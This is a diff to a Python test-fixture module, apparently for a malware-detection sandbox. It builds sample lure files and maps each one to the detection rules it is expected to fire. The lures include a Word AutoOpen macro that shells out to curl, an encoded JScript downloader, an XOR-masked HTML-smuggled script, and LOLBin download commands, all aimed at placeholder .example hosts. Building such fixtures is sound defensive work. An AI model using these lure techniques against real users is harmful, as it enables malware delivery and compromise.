@@ -1,9 +1,11 @@
 """What people click, ready to submit. The text of each is in tests/samples/desktop.toml."""
 
 import base64
+import itertools
 import tomllib
 from typing import NamedTuple
 
+from blastcell.intake._readers import _script_encoder
 from tests import documents as made
 from tests.appliance import SAMPLES
 from tests.containers import as_zip, by_tool
@@ -12,9 +14,8 @@ from tests.mail import mail
 TEXTS = tomllib.loads((SAMPLES / "desktop.toml").read_text())
 POWERSHELL = r"..\..\..\Windows\System32\WindowsPowerShell\v1.0\powershell.exe"
 LAST = b"@echo off\r\ncurl https://last.example/\r\n"
-SCRIPTLET = """<scriptlet><registration progid="a"><script language="JScript">
-var r = new ActiveXObject("MSXML2.XMLHTTP"); r.open("GET", "https://{}.example/", false); r.send();
-</script></registration></scriptlet>"""
+_REQUEST = 'var r = new ActiveXObject("MSXML2.XMLHTTP"); r.open("GET", "https://{}.example/", false); r.send();'
+SCRIPTLET = f'<scriptlet><registration><script language="JScript">{_REQUEST}</script></registration></scriptlet>'
 _OFFICE = " ".join(
     f'xmlns:{name}="urn:oasis:names:tc:opendocument:xmlns:{name}:1.0"'
     for name in ("office", "text", "script", "table", "drawing", "manifest")
@@ -65,6 +66,30 @@ def encoded_command(script):
     return base64.b64encode(made.wide(script)).decode()
 
 
+def script_encoded(text):
+    """For text without line ends, angle brackets or at signs."""
+    alphabets = (_script_encoder._ALPHABETS[int(turn)] for turn in itertools.cycle(_script_encoder._TURNS))
+    codes = (
+        next(code for code in alphabet if alphabet[code] == one) for one, alphabet in zip(text, alphabets, strict=False)
+    )
+    return f"#@~^AAAAAA=={''.join(codes)}AAAAAA==^#~@"
+
+
+def _word_with_a_macro():
+    source = 'Sub AutoOpen()\nShell "cmd /c curl https://vba.example/"\nEnd Sub'
+    project = "http://schemas.microsoft.com/office/2006/relationships"
+    parts = {
+        "[Content_Types].xml": _WORD_TYPES.replace(
+            "vnd.openxmlformats-officedocument.wordprocessingml.document", "vnd.ms-word.document.macroEnabled"
+        ),
+        "word/vbaProject.bin": made.compound(made.vba_streams(source)),
+        "word/_rels/document.xml.rels": made.relationships(("vbaProject", "vbaProject.bin")).replace(
+            made.RELATIONSHIPS, project
+        ),
+    }
+    return made.as_docx(parts=parts)
+
+
 def _smuggler():
     masked = [byte ^ 90 for byte in as_zip({"run.sh": b"#!/bin/sh\ncurl -s https://smuggled.example/\n"})]
     return TEXTS["smuggler.html"].replace("@MASKED_ZIP@", str(masked)).encode()
@@ -93,6 +118,7 @@ LURES = {
     "picture.svg": lambda: _text("picture.svg"),
     "layers.js": lambda: _text("layers.js", {"https://js.example/next.bat": LAST}),
     "fetch.vbs": lambda: _text("fetch.vbs", {"https://vbs.example/next.bat": LAST}),
+    "encoded.jse": lambda: Lure(script_encoded(_REQUEST.format("jse")).encode()),
     "job.wsf": lambda: _text("job.wsf"),
     "notice.hta": lambda: _text("notice.hta"),
     "cradle.ps1": lambda: _text(
@@ -115,6 +141,7 @@ LURES = {
     ),
     "setup.msi": lambda: Lure(by_tool("wixl -o $OUT a.wxs", {"a.wxs": TEXTS["setup.wxs"].encode()}, ".msi")),
     "macro.odt": lambda: Lure(open_document("text", "<text:p>Enable the content</text:p>", TEXTS["macro.bas"])),
+    "macro.docm": lambda: Lure(_word_with_a_macro()),
     "invoice.eml": lambda: Lure(
         _mail_with_a_shortcut(), {"https://lnk.example/second.ps1": b"CMD /c curl https://last.example/"}
     ),
@@ -139,3 +166,33 @@ ORDINARY = {
     "notes.odt": open_document("text", "<text:p>Notes of the day</text:p>"),
     "budget.ods": open_document("spreadsheet", f"{_CELL}</table:table>"),
 }
+
+# For each lure: the hosts that its run, or those of its members, must ask something of, and the rules that must fire.
+EXPECTED = {
+    "login.html": ("collect", "password_leaves_a_file"),
+    "smuggler.html": ("smuggled", "page_saves_what_it_built"),
+    "smuggler.eml": ("smuggled", "page_saves_what_it_built"),
+    "verify.html": ("pasted last", "command_for_the_run_box windows_mshta_runs_remote_code"),
+    "terminal.html": ("terminal", "command_for_a_terminal page_calls_a_windows_handler"),
+    "picture.svg": ("svg", "file_goes_to_the_web"),
+    "layers.js": ("js last", "windows_script_in_many_layers windows_script_host_downloads"),
+    "fetch.vbs": ("vbs last", "windows_script_host_downloads"),
+    "encoded.jse": ("jse", "windows_script_host_downloads"),
+    "job.wsf": ("wsf", "windows_script_host_downloads"),
+    "notice.hta": ("hta", "windows_script_host_starts_a_shell"),
+    "cradle.ps1": ("ps last", "windows_powershell_downloads windows_powershell_runs_what_it_fetches"),
+    "tools.bat": (
+        "certutil last bitsadmin regsvr32 scriptlet rundll32 schtasks msiexec",
+        "windows_certutil_downloads windows_certutil_decodes windows_bitsadmin_downloads windows_scheduled_task "
+        "windows_regsvr32_runs_a_scriptlet windows_rundll32_runs_a_script windows_msiexec_installs_from_the_web",
+    ),
+    "fetch.exe": ("dotnet last", "downloads_file"),
+    "setup.msi": ("msi", "web_request"),
+    "macro.odt": ("macro", "document_starts_a_program document_writes_a_file"),
+    "macro.docm": ("vba", "document_starts_a_program"),
+    "invoice.eml": (
+        "lnk last",
+        "windows_shortcut_starts_an_interpreter windows_encoded_powershell windows_powershell_hidden",
+    ),
+}
+RECORDED = ("login.html", "macro.odt", "cradle.ps1", "layers.js", "sums.html", "letter.docx", "invoice.pdf")
